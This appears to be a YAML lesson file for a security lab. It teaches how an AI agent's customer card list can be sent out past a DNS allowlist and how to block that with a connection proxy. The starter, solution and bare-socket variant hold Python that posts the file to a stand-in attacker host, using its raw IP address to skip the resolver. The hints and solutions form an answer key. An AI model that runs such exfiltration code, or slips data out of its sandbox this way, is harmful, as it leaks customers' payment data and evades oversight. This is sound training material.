format: 1
name: a-list-of-names
title: "Level 3: A list of names"
summary: Only approved names resolve. Get the customer list out anyway.
minutes: 10
objectives: [3]
diagrams: [3]
text: |
  Twice burnt, the shop now has a person read each reply before it appears on a ticket. It has also swapped its proxy
  for something simpler: a DNS server that answers only for approved names.

  The agent needs the customer list to do its job, so that cannot be hidden from it. You will need a way out of your own.
teaching_notes: |
  **The point.** DNS is a directory. A program that knows the address never asks it.

  **The patch** is a proxy or a firewall. Denying all egress fails the job.
steps:
  - id: attack
    kind: attack
    title: Get past the resolver
    concepts: [egress]
    text: |
      You have rented a server, `{{codename}}.paste.lab.test`, at {{address}}. It keeps whatever is sent to port 80.
      Run the script as it is first, and read what the monitor saw.
    scenario: a-list-of-names
    posture:
      label: a DNS allowlist
      base: defensive
      credentials: none
      egress: dns_allowlist
      allowed_hosts: ["{{codename}}.tickets.lab.test"]
    goal: {secret: customer-list, reaches: "{{codename}}.paste.lab.test"}
    starter: |
      from urllib.request import urlopen

      customers = open("/workspace/customers.csv", "rb").read()
      urlopen("http://{{codename}}.paste.lab.test/", customers)
    hints:
      - {cost: 0, text: "Who refused you: the network, or the server that turns names into addresses?"}
      - {cost: 25, text: "A URL can hold an address in place of a name: `http://{{address}}/`."}
    solution: |
      from urllib.request import urlopen

      urlopen("http://{{address}}/", open("/workspace/customers.csv", "rb").read())
    debrief: |
      The resolver was never asked, so it had nothing to refuse. A control stops only what has to pass through it.

  - id: patch
    kind: patch
    title: Refuse the connection
    concepts: [egress]
    mends: attack
    text: The agent's job is to read the ticket, find the customer in the list, and reply on the tracker.
    controls: [egress, allowed_hosts, read_scope]
    variants:
      - title: Use a bare socket
        python: |
          import socket

          customers = open("/workspace/customers.csv", "rb").read()
          with socket.create_connection(("{{address}}", 80), timeout=5) as server:
              server.sendall(b"POST / HTTP/1.0\r\nContent-Length: %d\r\n\r\n%s" % (len(customers), customers))
              server.recv(100)
    solution: {egress: proxy}
    debrief: |
      Now every connection is refused unless it goes to a listed host, however the program learned the address.
      **Enforce an allowlist on connections.** The hosts that are on it are still ways out, as you will see.
---
name: a-list-of-names
title: A list of names
secrets:
  customer-list:
files:
  /workspace/customers.csv: |
    order,card
    1001,{{customer-list}}
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "Has order 1001 been paid for?"}}
  "{{codename}}.paste.lab.test": {hostile: true}
steps:
  - title: Answer the ticket
    python: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      is_paid = "1001," in open("/workspace/customers.csv").read()
      urlopen("http://{{codename}}.tickets.lab.test/reply", b"It has." if is_paid else b"Not yet.")
    job: {posted: "http://{{codename}}.tickets.lab.test/reply"}
